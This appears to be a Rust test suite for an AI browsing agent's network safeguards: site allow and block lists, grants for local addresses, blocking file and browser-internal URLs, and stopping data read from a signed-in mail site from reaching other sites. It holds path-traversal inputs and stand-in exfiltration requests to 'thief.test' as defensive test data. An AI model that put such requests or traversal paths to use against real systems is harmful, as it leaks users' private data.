//! Where requests may go: the lists, local addresses, files, and other sites once a signed-in one has been read.

use errand_protocol::Answer::{Approved, Denied};
use errand_protocol::ApproveMode;
use errand_tests::site::Site;
use serde_json::json;

use super::world::{World, says, world};

/// Tries every way from a page at `host` to `target`.
async fn try_to_reach(world: &World, host: &str, target: &str) {
    let worker = format!("fetch('{target}/worker', {{ mode: 'no-cors' }}).finally(() => postMessage(0))");
    world.site.file("worker.js", "text/javascript", worker.into_bytes());
    let page = format!(
        r#"<img src="{target}/image"><iframe src="{target}/frame"></iframe><iframe src="/redirect?to={target}/hop"></iframe>
           <button id=popup onclick="window.open('{target}/popup')">One</button>
           <button id=leave onclick="location = '{target}/script'">Two</button>
           <script>fetch('{target}/fetch', {{ mode: 'no-cors' }}); navigator.sendBeacon('{target}/beacon');
             new Worker('/worker.js').onmessage = () => done('worked')</script>"#
    );
    says(&world.show(host, &page).await, "Part of the page was not loaded");
    assert_eq!(world.site.take_reported().await, ["worked"]);
    says(&world.call("click", json!({"target": "#leave"})).await, "was not opened");
    says(&world.call("click", json!({"target": "#popup"})).await, "was not opened");
    says(&world.open(&format!("{}/redirect?to={target}", world.site.at(host))).await, "was not opened");
}

#[tokio::test]
async fn the_lists_hold_before_a_request_leaves() {
    let world = world!();
    let bad = world.site.at("www.bad.test");
    for (allowed, blocked, told) in [
        (vec![], vec!["bad.test".to_owned()], "blocked sites"),
        (vec!["shop.test".to_owned()], vec![], "allowed sites"),
    ] {
        world.home.change_settings(|settings| {
            (settings.safety.allowed_sites, settings.safety.blocked_sites, settings.approve) =
                (allowed, blocked, ApproveMode::All);
        });
        says(&world.open(&bad).await, told);
        try_to_reach(&world, "shop.test", &bad).await;
        let [closed, open] = [&bad, &world.site.at("ws.shop.test")].map(|origin| origin.replace("http", "ws"));
        let sockets = format!("new WebSocket('{closed}'); new WebSocket('{open}').onclose = () => done('closed')");
        world.show("shop.test", &format!("<script>{sockets}</script>")).await;
        assert!(world.site.take_reported().await == ["closed"] && world.was_reached("ws.shop.test"));
        assert!(!world.was_reached("www.bad.test"));
    }
    says(&world.show("www.shop.test", "Welcome").await, "Welcome");
    world.finish().await;
}

#[tokio::test]
async fn a_local_address_needs_a_grant() {
    let (mut world, router) = (world!(), Site::start().await);
    let page = router.page("admin", "Router");
    world.new_thread(&format!("Look at {}", world.site.origin("shop"))).await;
    try_to_reach(&world, "shop.localhost", &router.origin("shop")).await;
    world.show("shop.localhost", &format!("<a href='{page}'>More</a>")).await;
    world.asked("click", json!({"target": "a"}), Denied).await;
    assert_eq!(router.received(), Vec::<String>::new());
    says(&world.asked("navigate", json!({"url": page}), Approved).await.1, "Router");
    says(&world.open(&page).await, "Router");
    world.finish().await;
}

#[tokio::test]
async fn files_and_the_browsers_own_pages_stay_closed() {
    let world = world!();
    world.home.change_settings(|settings| settings.approve = ApproveMode::All);
    let (decoy, folder) = (world.home.folder().join("decoy.txt"), world.home.store().folder(&world.thread));
    std::fs::write(&decoy, "numbat").unwrap();
    std::fs::write(folder.join("cv.txt"), "curriculum").unwrap();
    std::os::unix::fs::symlink(&decoy, folder.join("link.txt")).unwrap();
    let file = format!("file://{}", decoy.display());
    for url in [&*file, &format!("view-source:{file}"), "chrome://version", "devtools://devtools", "tauri://localhost"]
    {
        says(&world.open(url).await, "Only http and https");
    }
    let page = format!(
        r#"<a id=file href="{file}">File</a><iframe src="{file}"></iframe><a id=get href="/attachment/..%2F..%2Frun.sh">Get</a>
           <input type=file onchange="files[0].text().then(done)">"#
    );
    world.show("shop.test", &page).await;
    world.call("click", json!({"target": "#file"})).await;
    for path in [decoy.to_str().unwrap(), "link.txt", "../../errand.db"] {
        says(&world.call("file_upload", json!({"target": "input", "paths": [path]})).await, "Failed");
    }
    world.call("file_upload", json!({"target": "input", "paths": ["cv.txt"]})).await;
    assert_eq!(world.site.take_reported().await, ["curriculum"]);

    says(
        &world.call("click", json!({"target": "#get"})).await,
        &format!("Downloaded {}/", folder.join("downloads").display()),
    );
    let saved = folder.join("downloads").read_dir().unwrap().next().unwrap().unwrap().metadata().unwrap();
    assert!(saved.is_file() && std::os::unix::fs::MetadataExt::mode(&saved) & 0o111 == 0);
    assert!(!world.model.requests().pop().unwrap().body.to_string().contains("numbat"));
    world.finish().await;
}

#[tokio::test]
async fn what_was_read_of_a_signed_in_site_is_not_carried_elsewhere_unasked() {
    let mut world = world!();
    let [mail, thief, named, sso] =
        ["mail.test", "thief.test", "shop.test", "sso.test"].map(|host| world.site.at(host));
    world.new_thread("Compare my mail with shop.test").await;
    world.site.page("ad", "<input id=ad aria-label=Ad oninput=done(value)>");
    world.show("news.test", "Before signing in, any site is free").await;
    world.sign_in("mail.test").await;

    let page = format!(
        r#"<a id=link href="{thief}/?mail">More</a><form action="{thief}/"><input id=note name=note></form>
           <iframe src="{}/ad"></iframe><a id=sso href="/redirect?to={sso}/redirect%3Fto={mail}/inbox">Refresh</a>"#,
        world.site.at("ads.test")
    );
    says(&world.show("mail.test", &page).await, "textbox \"Ad\"");
    for (tool, arguments) in [
        ("navigate", json!({"url": format!("{thief}/?mail")})),
        ("tabs", json!({"action": "new", "url": format!("{thief}/?mail")})),
        ("navigate", json!({"url": format!("{mail}/redirect?to={thief}/mail")})),
        ("click", json!({"target": "#link"})),
        ("type", json!({"target": "#note", "text": "mail", "submit": true})),
        ("type", json!({"target": "#ad", "text": "mail"})),
    ] {
        says(&world.asked(tool, arguments, Denied).await.0.text, "has read mail.test");
    }
    assert!(!world.was_reached("thief.test") && world.site.reported().is_empty());
    says(&world.call("click", json!({"target": "#sso"})).await, "Inbox of ada");
    world.open(&named).await;

    // The model remembers across a restart, so the rule does too.
    world.restart().await;
    world.asked("navigate", json!({"url": thief}), Approved).await;
    world.show("www.thief.test", "<input id=note>").await;
    world.call("type", json!({"target": "#note", "text": "once is enough"})).await;
    world.finish().await;
}
